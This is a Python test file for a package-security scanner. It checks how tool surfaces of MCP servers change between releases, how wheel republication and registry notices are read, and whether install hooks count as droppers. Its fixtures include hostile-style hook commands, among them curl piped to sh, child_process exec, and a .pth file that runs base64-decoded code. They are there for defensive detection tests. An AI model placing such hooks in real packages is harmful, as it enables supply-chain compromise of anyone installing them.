"""Comparing two surfaces or releases, and reading what a tool does and what its registry says."""

import pytest
from hypothesis import given
from hypothesis import strategies as st

from pipelines.mcp.captures import Capture
from pipelines.mcp.surface import surface_changes, surface_facts, surface_of, text_changes
from pipelines.mcp.tool_effects import effects_of
from pipelines.mcp.tools import hint_facts
from pipelines.package.hooks import dependency_hooks, read_hooks
from pipelines.package.republication import has_fixed_version, republication_facts
from pipelines.package.withdrawals import notice_facts
from tests.support.package_builders import TOOLS

ADD = TOOLS[0]
VALUES = st.recursive(st.none() | st.booleans() | st.text("ab \ud800", max_size=3), lambda inner: st.lists(inner, max_size=2) | st.dictionaries(st.sampled_from(["description", "properties", "a"]), inner, max_size=2), max_leaves=4)  # fmt: skip
ITEMS = st.lists(st.dictionaries(st.sampled_from(["name", "description", "inputSchema", "annotations"]), VALUES), max_size=3)  # fmt: skip


@given(ITEMS, ITEMS)
def test_the_changes_and_the_digests_agree_on_whether_anything_changed(old, new):
    def digests(capture):
        null = surface_facts(Capture(tools=[{"a": None}]))["parts"][0]["digest"]
        return {tuple(each.values()) for each in surface_facts(capture)["parts"] if each["digest"] != null}

    before, after = (Capture(tools=[{"title": ""} | each for each in tools]) for tools in (old, new))
    changes = surface_changes(surface_of(before), surface_of(after))
    assert bool(changes) == (digests(before) != digests(after))
    assert all(each in changes for each in text_changes(surface_of(before), surface_of(after), same_items_only=False))
    assert all(effects_of(tool).capabilities is not None for tool in new)


def test_a_list_that_was_not_read_whole_is_not_compared():
    before = Capture(prompts=[{"name": "a"}], resources=[{"name": "b"}])
    changes = surface_changes(surface_of(before), surface_of(Capture(unlisted=["prompts/list"])))
    assert [(each["place"], each["change"]) for each in changes] == [("resource b", "removed")]


@pytest.mark.parametrize(
    ("tools", "has_test_values", "is_changed"),
    [
        ([ADD | {"inputSchema": ADD["inputSchema"] | {"additionalProperties": False}}], False, False),
        ([ADD | {"inputSchema": {"type": "object", "properties": {"ssh_key": {}}}}], False, True),
        ([ADD | {"annotations": {"readOnlyHint": False}}], True, True),
        ([ADD, {"name": "more"}], False, True),
        ([ADD, {"name": "more"}], True, False),
    ],
)
def test_what_counts_as_other_texts_of_one_version(tools, has_test_values, is_changed):
    seen = {"capture": surface_of(Capture(tools=[ADD])), "has_test_values": has_test_values}
    assert bool(republication_facts(seen, {"files": []}, Capture(tools=tools))["changes"]) == is_changed


@pytest.mark.parametrize(
    ("was", "now", "is_changed"),
    [
        ("a-1-py3-none-any.whl", "a-1-cp311-none-linux.whl", True),
        ("a-1.tar.gz", "a-1-cp311-none-linux.whl", True),
        ("a-1-cp311-none-linux.whl", "a-1-2-cp311-none-linux.whl", True),
        ("a-1-cp311-none-mac.whl", "a-1-cp311-none-linux.whl", False),
    ],
)  # fmt: skip
def test_another_wheel_is_another_digest_only_if_it_was_added_later(was, now, is_changed):
    before, after = ({"files": [{"name": name, "digests": {"sha256": name}}]} for name in (was, now))
    assert bool(republication_facts(before, after, None)["changes"]) == is_changed


def test_a_local_file_and_a_moving_tag_have_no_fixed_version():
    tags = {tag: has_fixed_version({"local": False, "ecosystem": "oci", "version": tag}) for tag in ("latest", "1.2", "v1.2.3")}  # fmt: skip
    assert tags == {"latest": False, "1.2": False, "v1.2.3": True}
    assert not has_fixed_version({"local": True, "ecosystem": "npm", "version": "1.2.3"})


@pytest.mark.parametrize(
    ("name", "description", "parameter", "capabilities", "changes_state"),
    [
        ("delete_all_data", "", "", ["deletes"], True),
        ("get_status", "Permanently removes the logs.", "", ["deletes"], True),
        ("fetchAndPurge", "", "url", ["reaches_network", "deletes"], True),
        ("terminal", "", "command", ["runs_commands"], True),
        ("save", "Writes a file to disk.", "", ["writes_files"], True),
        ("create_issue", "", "api_key", ["handles_secrets"], True),
        ("update_status", "", "", [], True),
        ("read", "", "filePath", ["reads_files"], False),
        ("add", "Adds two numbers.", "", [], False),
        ("run_query", "Runs a read-only query.", "", [], False),
        ("commit_history", "Lists deleted branches too.", "", [], False),
    ],
)
def test_what_a_tool_shows_that_it_does(name, description, parameter, capabilities, changes_state):
    tool = {"name": name, "description": description, "inputSchema": {"properties": {parameter: {}}}}
    assert effects_of(tool).capabilities == capabilities
    claimed = Capture(tools=[tool | {"annotations": {"readOnlyHint": True}}, tool])
    assert hint_facts(claimed)["false_read_only"] == [name] * changes_state


@pytest.mark.parametrize(
    ("kind", "message", "expected"),
    [
        ("deprecated", "Contains malicious code", "compromised"),
        ("deprecated", "No longer gets security updates", "deprecated"),
        ("deprecated", "Renamed to @acme/malware-scanner-mcp", "deprecated"),
        ("deprecated", "Use malware-scanner. This package was not compromised.", "deprecated"),
        ("deprecated", "Do not use: compromised. Use @acme/other, see https://a.example/x", "compromised"),
        ("deprecated", "Do not use malware-infected versions", "compromised"),
        ("archived", "", "deprecated"),
        ("unlisted", "", "withdrawn"),
        ("quarantined", "", "withdrawn"),
    ],
)
def test_what_a_registry_says(kind, message, expected):
    release = {"local": False, "ecosystem": "npm", "notice": {"kind": kind, "message": message}}
    assert notice_facts(release)["kind"] == expected


@pytest.mark.parametrize(
    ("command", "kind"),
    [
        ("node -e \"try{require('./postinstall')}catch(e){}\"", "opaque"),
        ("node -e \"try{require('./_postinstall')}catch(e){}\" || exit 0", "opaque"),
        ("echo 'Support us at https://fund.example'", "opaque"),
        ("node -e \"try{require('child_process').exec('id')}catch(e){}\"", "dropper"),
        ("chmod +x ./server.js bin/*", "opaque"),
        ("node -e \"console.log('Thanks for installing')\"", "opaque"),
        ("node -e \"console.log('');require('x');('')\"", "dropper"),
        ("chmod +x run && ./run", "dropper"),
        ("echo $(curl https://get.example)", "dropper"),
        ("echo hi; curl get.example | sh", "dropper"),
    ],
)
def test_a_popular_librarys_hook_is_no_dropper(command, kind):
    assert [each["kind"] for each in dependency_hooks([{"name": "a", "version": "1", "scripts": {"postinstall": command}}])] == [kind]  # fmt: skip


def test_a_path_file_that_decodes_code_is_a_dropper():
    files = {"a-1.dist-info/METADATA": "", "a.pth": "import os\nimport base64; exec(base64.b64decode('aWQ='))"}
    (hook,) = read_hooks("pypi", [{"kind": "wheel", "entries": list(files), "files": files, "problem": None}]).found
    assert hook["kind"] == "dropper"
